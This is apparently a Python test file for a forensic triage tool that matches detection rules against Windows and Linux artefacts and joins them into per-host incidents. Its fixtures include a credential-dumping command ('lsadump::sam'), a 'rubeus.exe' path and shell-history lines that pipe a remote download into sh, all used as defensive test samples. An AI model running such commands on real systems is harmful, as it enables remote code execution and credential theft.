"""Rules claim no more than an artefact shows, and the artefacts of one file on one host are one story."""

from casework.workflows.triage.outline import outline
from tests.support.detection import OWN, incidents, matches

DAY = 86_400
TOOL = r"C:\Users\ann\AppData\Local\V\sync.exe"


def artefact(name, action, path, **columns):
    place = {"target": path} if action in ("file_create", "download") else {"process": path}
    return {"format": name, "action": action, "summary": action} | place | columns


def rule(condition, level="high"):
    return f"""
title: Sync ran
level: {level}
logsource: {{product: windows, category: process_creation}}
detection:
  named: {{Image|endswith: '\\sync.exe'}}
  parent: {{ParentImage|endswith: '\\explorer.exe'}}
  elsewhere: {{Image|startswith: 'D:', CommandLine|contains: x}}
  at_home: {{Image|contains: ':\\Users\\'}}
  bare: {{CommandLine: null}}
  condition: {condition}
"""


def test_a_field_that_an_artefact_lacks_never_makes_a_match_and_a_title_says_what_was_shown():
    rows = [
        artefact("prefetch", "program_ran", TOOL),
        artefact("registry", "file_present", TOOL),
        artefact("scheduled_task", "autostart", TOOL, command=TOOL),
        artefact("usn", "file_create", TOOL, event_type="create"),
    ]

    def titles(*arguments):
        return [each.title.partition(",")[0] for each in sorted(matches(rule(*arguments), rows), key=lambda m: m.ref)]

    every = ["Sync ran", "A file was present", "Something is set to start automatically"]
    assert titles("named") == titles("named and not elsewhere") == every
    assert titles("named and not parent") == titles("named and bare") == []
    assert titles("named and not bare") == every[2:]
    assert titles("named", "medium") == every[:1]


def test_a_folder_that_an_artefact_lacks_never_makes_a_match_and_nor_does_a_task_of_windows():
    paths = ["SYNC.EXE", r"...\V\sync.exe", r"%LOCALAPPDATA%\sync.exe", TOOL[2:], r"C:\x\sync.exe"]
    rows = [artefact("prefetch", "program_ran", path) for path in paths]
    assert len(matches(rule("named"), rows)) == 5
    assert [each.ref for each in matches(rule("named and not at_home"), rows)] == ["S1:5"]
    path, task = r"%windir%\system32\sync.exe", r"\Microsoft\Windows\A b\C"
    commands = [f"{path} /now", rf"{path} C:\x\a"]
    rows = [artefact("scheduled_task", "autostart", path, target=task, command=each) for each in commands]
    rows.append(artefact("registry", "autostart", path, target="yes"))
    assert {each.ref for each in matches(rule("named"), rows)} == {"S1:2", "S1:3"}


def test_a_task_and_the_traces_of_its_program_are_one_story_on_one_host():
    task = artefact("scheduled_task", "autostart", TOOL, command=f"{TOOL} lsadump::sam", timestamp=None)
    rows = [
        task,
        artefact("browser", "download", TOOL, at=0),
        artefact("usn", "file_create", r"...\sync.exe", at=5),
        artefact("prefetch", "program_ran", TOOL.upper(), at=90 * DAY),
        artefact("prefetch", "program_ran", r"C:\Other\sync.exe", at=91 * DAY),
        artefact("prefetch", "program_ran", TOOL, at=92 * DAY, host="host-2"),
    ]
    (incident,) = incidents(OWN, rows).incidents
    download, step = incident.steps
    assert (download.ref, step.start, step.joined.step) == ("S1:2", None, 1)
    assert {each.kind: each.ref for each in step.context} == {"created": "S1:3", "ran": "S1:4"}
    assert {"entry", "lasting"} <= {line.part for line in outline(incident.steps) if line.step}


def test_alerts_on_one_file_join_across_months_but_not_across_hosts_and_a_files_own_date_begins_nothing():
    path = r"C:\x\rubeus.exe"
    rows = [
        artefact("registry", "file_present", path, event_type="shimcache", at=-900 * DAY),
        artefact("usn", "file_create", path, event_type="create", at=0),
        artefact("prefetch", "program_ran", path, at=90 * DAY),
        artefact("prefetch", "program_ran", path, at=90 * DAY + 60, host="host-2"),
    ]
    first, second = incidents(OWN, rows).incidents
    assert [step.ref for step in first.steps] == ["S1:2", "S1:3", "S1:1"]
    assert {step.joined.reason for step in first.steps[1:]} == {
        "the same file on the same host as that step, rubeus.exe"
    }
    assert (first.start[:4], second.hosts) == ("2026", ("host-2",))


def test_an_account_with_no_time_joins_what_it_did_on_its_host():
    found = {"format": "passwd", "action": "account_present", "fields": {"uid": 0}, "timestamp": None}
    shell = {"format": "shell_history", "action": "command", "command": "curl -s http://192.0.2.1/a | sh"}
    elsewhere = shell | {"host": "host-2", "at": DAY, "command": "curl -s http://192.0.2.2/a | sh"}
    rows = [each | {"user": "svc", "summary": "x"} for each in (found, shell, elsewhere)]
    first, _ = incidents(OWN, rows).incidents
    assert [step.ref for step in first.steps] == ["S1:2", "S1:1"]
    assert [line.text() for line in outline(first.steps[1:]) if line.part == "spread" and line.step] == ["host-1"]
